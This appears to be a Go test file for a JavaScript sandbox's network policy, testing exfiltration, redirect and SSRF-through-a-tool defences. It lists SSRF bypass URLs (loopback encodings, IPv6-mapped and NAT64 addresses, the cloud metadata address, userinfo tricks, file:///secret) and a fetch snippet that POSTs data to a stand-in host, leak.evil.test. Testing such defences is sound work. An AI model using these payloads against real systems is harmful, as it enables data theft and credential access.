package security

import (
	"context"
	"errors"
	"net"
	"net/http"
	"net/http/httptest"
	"net/netip"
	"strings"
	"sync/atomic"
	"testing"

	"github.com/sandbox/sandbox"
)

// stubNetwork allows *.example.com and every address. Its dialer connects nowhere,
// and fails the test, as does a lookup of any other name.
func (s *setting) stubNetwork() {
	s.Limits.NetRequests = 1000
	s.Net = sandbox.NetPolicy{
		Allow: []string{"*.example.com", "127.0.0.1", "169.254.169.254", "10.0.0.1", "[::1]"}, Deny: []string{"denied.example.com"}, AllowHTTP: true,
		LookupIP: func(_ context.Context, host string) (found []netip.Addr, _ error) {
			addresses, known := map[string]string{
				"loopback": "127.0.0.1", "metadata": "169.254.169.254", "mapped": "::ffff:10.0.0.1", "nat64": "64:ff9b::a00:1", "mixed": "93.184.216.34 192.168.0.1",
			}[strings.TrimSuffix(host, ".example.com")]
			if !known {
				s.Errorf("%s was looked up", host)
			}
			for a := range strings.FieldsSeq(addresses) {
				found = append(found, netip.MustParseAddr(a))
			}
			return found, nil
		},
		Dial: func(_ context.Context, to netip.AddrPort) (net.Conn, error) {
			s.Errorf("%v was dialled", to)
			return nil, errors.New("this dialer never connects")
		},
	}
}

var forbiddenURLs = []string{
	"https://leak.evil.test/", "https://example.com.evil.test/", "https://evilexample.com/", "https://a.example.com@evil.test/", `https://evil.test\@a.example.com/`,
	"https://evil.test#.example.com", "https://a.example.com:8443/", "https://DENIED.example.com./", "ftp://a.example.com/", "file:///secret",
	"http://127.0.0.1/", "http://2130706433/", "http://0x7f.1/", "http://[::1]/", "http://[::ffff:7f00:1]/", "http://10.0.0.1/", "http://169.254.169.254/",
	"http://loopback.example.com/", "http://metadata.example.com/", "http://mapped.example.com/", "http://nat64.example.com/", "http://mixed.example.com/",
}

const fetchAll = `(await Promise.allSettled(input.map(url => fetch(url, {method: "POST", body: "data"})))).filter(r => r.status != "rejected").length`

func TestExfiltration(t *testing.T) {
	inEverySetting(t, func(s *setting) {
		s.stubNetwork()
		if res := s.expect("0", fetchAll, sandbox.WithInput(forbiddenURLs)); len(res.Denials) < len(forbiddenURLs)-2 {
			s.Errorf("only %d denials", len(res.Denials))
		}
		s.expect("denied", `await fetch("https://a.example.com", {headers: {host: "evil.test"}})`)
		s.expect("exception", `new (globalThis["Web".concat("Socket")])("wss://a.example.com")`)
		s.Net.Allow = nil
		s.expect("denied", `await fetch("https://a.example.com")`)
	})
}

func TestRedirects(t *testing.T) {
	inEverySetting(t, func(s *setting) {
		unvisited := httptest.NewServer(http.HandlerFunc(func(http.ResponseWriter, *http.Request) { s.Error("the other server was visited") }))
		defer unvisited.Close()
		var visits atomic.Int32
		site := httptest.NewServer(http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
			visits.Add(1)
			w.Header().Set("Location", r.FormValue("to"))
			w.WriteHeader(http.StatusTemporaryRedirect)
		}))
		defer site.Close()
		s.stubNetwork()
		stub, address := s.Net.Dial, site.Listener.Addr().String()
		s.Net.Allow, s.Net.AllowLoopback = []string{address, "*.example.com", "169.254.169.254"}, true
		s.Net.Dial = func(ctx context.Context, to netip.AddrPort) (net.Conn, error) {
			if to.String() != address {
				return stub(ctx, to)
			}
			return new(net.Dialer).DialContext(ctx, "tcp", address)
		}
		targets := []string{unvisited.URL, "http://169.254.169.254/", "http://metadata.example.com/", "//leak.evil.test/", "file:///secret"}
		for _, to := range targets {
			s.expect("denied", `await fetch(input[0] + "?to=" + encodeURIComponent(input[1]))`, sandbox.WithInput([]string{site.URL, to}))
		}
		if visits.Load() != int32(len(targets)) {
			s.Errorf("the allowed server had %d visits", visits.Load())
		}
	})
}

// The tools of MCP servers have their own check; see TestAPrivateURLNeverReachesTheServer.
func TestSSRFThroughATool(t *testing.T) {
	inEverySetting(t, func(s *setting) {
		s.stubNetwork()
		client := s.Net.Client()
		type page struct {
			URL string `json:"url"`
		}
		s.Tools = []sandbox.Tool{sandbox.NewTool("browse", "", func(ctx context.Context, p page) (bool, error) {
			req, err := http.NewRequestWithContext(ctx, http.MethodGet, p.URL, nil)
			if err != nil {
				return false, err
			}
			resp, err := client.Do(req)
			if err != nil {
				return false, err
			}
			return true, resp.Body.Close()
		})}
		res := s.expect("0", `(await Promise.allSettled(input.map(url => tools.browse({url})))).filter(r => r.value).length`, sandbox.WithInput(forbiddenURLs))
		if res.Usage.ToolCalls != len(forbiddenURLs) {
			s.Errorf("the tool was called %d times", res.Usage.ToolCalls)
		}
	})
}
